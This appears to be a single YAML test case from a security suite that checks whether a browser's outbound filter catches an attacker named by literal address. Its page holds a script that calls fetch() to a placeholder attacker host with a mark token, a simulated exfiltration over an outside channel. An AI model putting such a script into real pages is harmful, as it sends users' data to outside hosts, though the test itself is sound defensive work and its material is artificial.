id: browser/literal-address
kind: hostile
purpose: Names the attacker by address, which a list of forbidden names misses.
severity: high
references: [T1041, CWE-184]
success: { arrived: attacker-web }
fix: Match the parsed host and port against the allowlist exactly, and refuse all else.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(() => fetch("{{attacker-web.url}}/{{mark}}", { mode: "no-cors" }));
    </script>
